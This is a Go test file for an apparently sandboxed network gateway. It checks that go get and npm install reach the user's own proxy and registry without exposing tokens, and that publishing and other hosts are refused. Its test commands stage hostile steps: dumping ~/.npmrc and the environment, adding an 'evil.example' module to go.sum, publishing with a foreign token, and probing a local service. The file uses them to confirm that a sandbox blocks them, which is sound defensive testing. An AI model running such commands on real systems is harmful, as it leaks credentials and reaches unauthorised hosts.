package gateway_test

import (
	"archive/zip"
	"encoding/base64"
	"fmt"
	"net/http"
	"os/exec"
	"slices"
	"strings"
	"testing"

	"curfew/internal/lab"
)

// goProxy serves version v1.0.0 of any module whose path ends in /greet.
func goProxy(w http.ResponseWriter, r *http.Request) {
	module, file, _ := strings.Cut(strings.TrimPrefix(r.URL.Path, "/go/"), "/@v/")
	switch {
	case !strings.HasSuffix(module, "/greet"):
		http.NotFound(w, r)
	case file == "list":
		fmt.Fprintln(w, "v1.0.0")
	case file == "v1.0.0.info":
		fmt.Fprint(w, `{"Version": "v1.0.0"}`)
	case file == "v1.0.0.mod":
		fmt.Fprintln(w, "module", module)
	default:
		archive := zip.NewWriter(w)
		source, _ := archive.Create(module + "@v1.0.0/greet.go")
		fmt.Fprintln(source, "package greet")
		archive.Close()
	}
}

func TestGoGetUsesTheUsersProxy(t *testing.T) {
	proxy := &far{next: http.HandlerFunc(goProxy)}
	lab.Site(t, "mirror.test", proxy)
	lab.Name(t, "mirror.test", lab.PrivateIP)
	u := lab.NewUser(t)
	u.Write("~/.config/go/env", "GOPROXY=https://me:"+token+"@mirror.test/go,direct\nGOSUMDB=off\n")
	u.Write("go.mod", "module shop\n\ngo 1.22\n")
	u.Write("go.sum", "summed.example/other v1.0.0/go.mod h1:"+base64.StdEncoding.EncodeToString(make([]byte, 32))+"\n")
	sealed(u, `go get github.com/acme/greet summed.example/greet && env
		echo 'evil.example/x v1.0.0 h1:' >>go.sum; cd /tmp; go mod download evil.example/stolen/greet@v1.0.0`).
		Exits(1).Says("added github.com/acme/greet", "added summed.example/greet", "neither a well-known code host nor in go.sum").Omits(token)
	for _, line := range proxy.lines() {
		if strings.Contains(line, "evil") || !strings.HasSuffix(line, base64.StdEncoding.EncodeToString([]byte("me:"+token))) {
			t.Errorf("the proxy saw %s", line)
		}
	}
	wantHosts(t, u, "mirror.test allow @packages", "mirror.test deny go-module-host")
}

func TestNPMInstallsAndCannotPublish(t *testing.T) {
	u := lab.NewUser(t)
	u.Write("~/greet/package/package.json", `{"name": "@acme/greet", "version": "1.0.0"}`)
	u.Sh("cd ~/greet && tar czf greet.tgz package")
	registry := &far{next: http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if strings.HasSuffix(r.URL.Path, ".tgz") {
			http.ServeFile(w, r, u.Path("~/greet/greet.tgz"))
		} else if r.URL.Path == "/@acme/greet" {
			fmt.Fprintf(w, `{"name": "@acme/greet", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0":
				{"name": "@acme/greet", "version": "1.0.0", "dist": {"tarball": "http://%s/@acme/greet/-/greet.tgz"}}}}`, r.Host)
		} else {
			http.NotFound(w, r)
		}
	})}
	address, neighbour := serve(t, "127.0.0.1", registry), new(far)
	theirs := site(t, "theirs.test")
	u.Env = append(u.Env, "NPM_TOKEN="+token)
	u.Write("~/.npmrc", "\ufeffregistry = http://"+address+"/\r\n//"+address+"/:_authToken=${NPM_TOKEN}\r\n")
	u.Write(".npmrc", "@theirs:registry=https://theirs.test/\n")
	u.Write("package.json", `{"name": "shop", "version": "1.0.0"}`)
	sealed(u, `npm install @acme/greet && cat ~/.npmrc && env
		npm publish --//`+address+`/:_authToken=theirs; npm view --registry=https://theirs.test/ x
		curl -s --noproxy '' http://`+serve(t, "127.0.0.1", neighbour)+`/`).
		Says("added 1 package", "installing works, publishing doesn't", "refused theirs.test", "refused 127.0.0.1:").Omits(token)
	if seen := registry.lines(); slices.ContainsFunc(seen, func(line string) bool {
		return !strings.HasPrefix(line, "GET ") || !strings.HasSuffix(line, "Bearer "+token)
	}) {
		t.Errorf("the registry saw %q", seen)
	}
	theirs.saw(t)
	neighbour.saw(t)
}

// The names come from the real tools, and lead to the lab's own server.
func TestTheToolsBuiltInRegistriesPass(t *testing.T) {
	u := lab.NewUser(t)
	addresses := strings.Fields(u.Sh(`npm config get registry; go env GOPROXY | cut -d, -f1; echo https://$(go env GOSUMDB)`))
	if _, err := exec.LookPath("micromamba"); err == nil {
		addresses = append(addresses, strings.Fields(u.Sh("micromamba config list channel_alias --all"))[1])
	}
	for _, address := range addresses {
		site(t, strings.Split(address, "/")[2])
	}
	got := sealed(u, "curl -s "+strings.Join(addresses, " "))
	if strings.Count(got.Stdout, "hello from") != len(addresses) {
		t.Error(got)
	}
	u.Config("[network]\nallow = ['@docs']")
	sealed(u, "curl -s "+strings.Join(addresses, " ")).Omits("hello from")
}
